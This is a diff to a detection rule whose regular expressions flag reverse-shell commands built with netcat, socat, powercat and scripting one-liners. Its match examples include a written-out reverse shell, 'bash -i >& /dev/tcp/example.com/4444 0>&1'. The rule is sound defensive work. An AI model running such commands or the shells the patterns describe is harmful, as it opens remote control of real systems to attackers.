@@ -16,7 +16,8 @@ logsource:
 detection:
   selection_words:
     Words|re:
-      - '^(nc|ncat|netcat|nc\.\w+) (.* )?(-[a-z]*[ec]|--(sh-)?exec) \S*(sh|cmd|cmd\.exe|powershell\S*)(_\S*)? |^socat .*(exec|system):\S*(sh|cmd)'
+      - '^(nc|ncat|netcat|nc\.\w+) (.* )?(-[a-z]*[ec]|--(sh-)?exec) \S*(sh|cmd|cmd\.exe|powershell\S*)(_\S*)? '
+      - '^socat .*(exec|system):\S*(sh|cmd)'
       - '^ztcp [^-l]|^powercat '
   selection_socket:
     Words|re: '^(ba|z|da|k|a|c|tc)?sh ((-i|-l|-p) )*$'
@@ -29,10 +30,12 @@ detection:
     FedBy|re: '^(nc|ncat|netcat|telnet|openssl s_client) '
   selection_code:
     Words|re: '^((python[23]?|perl|ruby|node|php|lua|deno|bun|osascript|pwsh|powershell)|g?awk) '
-    Text|re: '(?is)(socket|fsockopen|net\.connect|createconnection|/inet/tcp|tcpclient).*(dup2|pty\.spawn|/bin/(ba)?sh|cmd\.exe|popen|spawn\(|exec\(.(ba)?sh|\|& *getline|\biex\b)|spawn\(.(/bin/)?(ba)?sh.*(net\.|socket)'
-  filter_dry_run:
-    DryRun: true
-  condition: 1 of selection_* and not filter_dry_run
+    Text|re:
+      - '(?is)(\bconnect\(|create_?connection|\.accept\(|fsockopen|tcpsocket|socket::inet|/inet/tcp|tcpclient).*(dup2|pty\.spawn|(exec\w*|spawn|system|call|popen|proc_open|run)\(\[?[''"](/bin/)?((ba)?sh( -i| <|[''"] *[)\]]|[''"], ?[''"]-i)|cmd\.exe)|\|& *getline|\biex\b|(popen|system|getoutput|check_output|run)\(\w+\.recv)'
+      - '(?is)spawn\(.(/bin/)?(ba)?sh[''"].*(net\.|socket)'
+  selection_command:
+    Words|re: '^(nc|ncat|netcat) (.* )?-e \S+ '
+  condition: 1 of selection_*
 examples:
   match:
     - 'bash -i >& /dev/tcp/example.com/4444 0>&1'
@@ -42,3 +45,4 @@ examples:
   no-match:
     - 'nc -z localhost 5432'
     - 'python3 -c ''import socket; print(socket.gethostname())'''
+    - 'python3 -c "import socket,subprocess;socket.create_connection((''db'',1));subprocess.Popen([''make''])"'
